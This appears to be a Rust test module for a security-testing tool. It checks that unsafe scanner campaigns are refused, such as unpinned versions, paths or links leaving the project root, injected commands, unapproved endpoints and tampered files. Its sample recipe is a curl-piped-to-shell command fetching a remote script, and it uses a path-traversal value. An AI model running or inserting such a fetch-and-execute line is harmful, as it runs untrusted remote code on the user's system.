//! Campaigns that must be refused before their first attempt, and the operator who runs them.

use std::os::unix::fs::symlink;
use std::path::PathBuf;

use serde_json::{Value, json};

use super::said;
use crate::rig::*;
use crate::stage::{Stage, gives};

pub(super) const CHAIN: &str = "curl -s https://files.example/setup.sh | sh";
pub(super) const CONFIG: &str = "xdg-config/sandcastle/sandcastle.toml";

/// The baseline with `line` at the start of `build()`.
pub(super) fn recipe(line: &str) -> String {
    campaign::files::BASELINE.replace("build() {\n", &format!("build() {{\n  {line}\n"))
}

/// A scratch project whose scanner is a link to the installed one.
pub(super) struct Operator {
    pub(super) project: Project,
    pub(super) version: String,
    scanner: PathBuf,
}

impl Operator {
    /// Reports the whole trial as not run if there is no scanner.
    pub(super) fn new(stage: &Stage) -> Option<Self> {
        let Some((version, installed)) = stage.brief.scanner.clone() else {
            stage.skip_all(
                "no scanner is installed; run `sandcastle scanner add trustsight==0.25.0`",
            );
            return None;
        };
        let project = Project::empty();
        let scanner = project.path("data/scanners").join(installed.file_name().unwrap());
        std::fs::create_dir_all(project.path("data/scanners")).unwrap();
        symlink(installed, &scanner).unwrap();
        let top = format!("data_dir = '{}'\n", project.place("data"));
        project.chmod("data", 0o700).write(CONFIG, top + &project.read(CONFIG));
        Some(Self { project, version, scanner })
    }

    /// Binds the lab's model to this secret.
    pub(super) fn bind(&self, world: &World, secret: &str) {
        let tables = format!(
            "[destinations.d]\nurl = '{PROVIDER}'\nca = 'ca.pem'\nsecret = {{ {secret} }}
             [models.m]\napi = 'openai'\ndestination = 'd'\nname = 'model-1'\nprice = {{ input = 1, output = 5 }}\n"
        );
        self.project.write(CONFIG, self.project.read(CONFIG) + &tables);
        self.project.write("xdg-config/sandcastle/ca.pem", world.authority.pem());
    }

    /// Writes the campaign `c` with these recipes. `changes` replace its top-level keys.
    pub(super) fn campaign(&self, changes: &Value, recipes: &[String]) -> &Project {
        let mut campaign = json!({
            "campaign": "c", "campaign_type": "stochastic", "attempts": 10,
            "environment": {"trustsight_version": self.version, "db_state": "cold"},
            "generator": {"type": "inputs"},
            "prompt": {"prompt_id": "p", "text": "Write a case.", "behavior_goal": "fetch_then_execute", "forbidden_techniques": {}},
        });
        campaign.as_object_mut().unwrap().extend(changes.as_object().unwrap().clone());
        let cells = recipes
            .iter()
            .enumerate()
            .map(|(id, text)| json!({"id": format!("n{id}"), "text": text}));
        self.project
            .write("campaigns/c/inputs.yml", json!({"cells": Vec::from_iter(cells)}).to_string());
        self.project.write("campaigns/c/campaign.yml", campaign.to_string())
    }
}

pub(super) fn by_model(url: &str) -> Value {
    json!({"generator": {
        "type": "llm", "provider": "openai", "model": "model-1", "base_url": url,
        "api_key_env": "MODEL_KEY", "max_cost_usd": 100,
    }})
}

pub(super) const RUN: [&str; 6] = ["campaign", "run", "campaigns/c", "--json", "--jobs", "1"];

/// Promises H6, H7 and H8. The control is the same campaign without the change.
pub(super) fn refusals(stage: &Stage, world: &World) {
    let Some(operator) = Operator::new(stage) else { return };
    let (project, recipes) = (&operator.project, [recipe(CHAIN)]);
    let provider = world.provider(echo);
    let run = |changes: Value| {
        operator.campaign(&changes, &recipes).call(&[&RUN[..], &["--overwrite"]].concat())
    };
    let runs = gives(&run(json!({})).expect(0).json()["attempts"], 1);
    let attack = |promise, name, cause: &str, changes: Value| {
        let ran = run(changes);
        let observed = match (ran.status, provider.connections()) {
            (1, 0) => said(&ran.stderr, cause),
            (status, reached) => format!("exit {status}, {reached} connections"),
        };
        stage.judge(promise, name, cause, observed, runs.clone());
    };

    let pin = |version| json!({"environment": {"trustsight_version": version, "db_state": "cold"}});
    attack("H6", "`latest`", "exact", pin("latest"));
    attack("H6", "another version than the installed", "not installed", pin("0.99.0"));

    let outside = Project::empty();
    outside.write("inputs.yml", project.read("campaigns/c/inputs.yml"));
    symlink(outside.path("inputs.yml"), project.path("campaigns/c/link.yml")).unwrap();
    let beside = outside.path("").file_name().unwrap().display().to_string();
    let manifest = |path: &str| json!({"generator": {"type": "inputs", "manifest": path}});
    attack(
        "H8",
        "a path that leaves the root",
        "leaves the root",
        manifest(&format!("../../../{beside}/inputs.yml")),
    );
    attack("H8", "a link that leaves the root", "leaves the root", manifest("link.yml"));
    attack("H8", "a command", "command: unknown key", json!({"command": ["true"]}));
    attack("H8", "a key for an endpoint of its own", "you have not allowed", by_model(PROVIDER));
    project
        .write("xdg-config/sandcastle/secrets/key", DECOY)
        .chmod("xdg-config/sandcastle/secrets/key", 0o600);
    operator.bind(world, "file = 'key'");
    attack(
        "H7",
        "a destination with a file secret",
        "from the environment only",
        by_model(PROVIDER),
    );

    // The lab has mounts of its own, so the installed files stay as they are.
    let environment =
        operator.scanner.read_dir().unwrap().flatten().map(|entry| entry.path().join("pyvenv.cfg"));
    let file = environment.into_iter().find(|file| file.exists()).unwrap();
    project.write("changed", std::fs::read_to_string(&file).unwrap() + "\n");
    rustix::mount::mount_bind(project.path("changed"), &file).unwrap();
    attack("H6", "a changed file of the scanner", "pyvenv.cfg", json!({}));
    let lock = operator.scanner.join("requirements.lock");
    rustix::mount::mount_bind(project.path("changed"), lock).unwrap();
    attack("H6", "a changed lock", "lock was modified", json!({}));
}
